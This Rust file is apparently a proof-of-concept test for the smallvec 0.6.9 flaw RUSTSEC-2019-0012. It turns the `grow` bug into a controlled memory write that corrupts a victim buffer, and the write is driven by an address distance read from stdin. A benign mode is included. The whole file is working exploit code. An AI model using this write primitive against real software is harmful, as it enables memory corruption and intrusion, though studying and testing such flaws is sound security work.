//! RUSTSEC-2019-0012 (CVE-2019-15554), smallvec 0.6.9: `grow` to a size that fits inline moves
//! the elements inline but leaves the vector marked as heap-backed. Its first two words are then
//! taken for pointer and length, so the element values decide where `push` stores.
#![forbid(unsafe_code)]

use smallvec::SmallVec;
use std::hint::black_box;
use std::io::Write;

const PATTERN: u8 = 0xA5;

fn main() {
    let benign = std::env::args().nth(1).is_some_and(|a| a == "benign");
    let mut victim = [PATTERN; 64];
    black_box(&mut victim);
    let mut buffer = SmallVec::<[usize; 2]>::with_capacity(8);

    let base = buffer.as_ptr().cast::<u8>();
    let distance = if benign {
        0
    } else {
        ask_distance(base, victim.as_ptr())
    };
    // Rounded up, because `push` stores a whole word.
    buffer.push(
        (base as usize)
            .wrapping_add_signed(distance)
            .next_multiple_of(8),
    );
    buffer.push(0);
    black_box(&mut buffer).grow(black_box(if benign { 16 } else { 2 }));
    black_box(&mut buffer).push(0x1111_1111_1111_1111);
    black_box(&mut buffer);
    finish(&victim)
}

/// Prints both addresses and reads the byte distance `victim - buffer` from the driver.
fn ask_distance(buffer: *const u8, victim: *const u8) -> isize {
    println!("buffer={buffer:p} victim={victim:p}");
    std::io::stdout().flush().unwrap();
    let mut line = String::new();
    std::io::stdin().read_line(&mut line).unwrap();
    line.trim().parse().expect("a signed decimal byte distance")
}

fn finish(victim: &[u8]) -> ! {
    let intact = black_box(victim).iter().all(|&b| b == PATTERN);
    println!("victim at {:p}", victim.as_ptr());
    println!("victim {}", if intact { "intact" } else { "corrupted" });
    std::io::stdout().flush().unwrap();
    std::process::exit(0)
}
